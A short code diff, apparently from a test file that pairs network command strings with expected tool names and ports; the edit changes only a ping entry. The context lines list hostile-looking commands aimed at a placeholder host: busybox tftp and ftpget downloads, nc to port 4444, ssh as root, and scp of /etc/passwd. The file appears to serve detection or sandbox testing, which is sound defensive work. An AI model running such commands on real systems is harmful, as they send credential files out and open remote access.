@@ -18,7 +18,7 @@ PAYLOAD = b"#!/bin/sh\necho payload\n"
         (f"busybox tftp -g -r a {HOST}", "tftp", 69),
         (f"busybox ftpget {HOST} a a", "ftpget", 21),
         (f"nc {HOST} 4444", "nc", 4444),
-        (f"ping {HOST}", "ping", None),
+        (f"ping -c1 {HOST}", "ping", None),
         (f"ssh root@{HOST}", "ssh", 22),
         (f"scp /etc/passwd {HOST}:", "scp", 22),
         (f"git clone http://{HOST}/a.git", "git", 80),
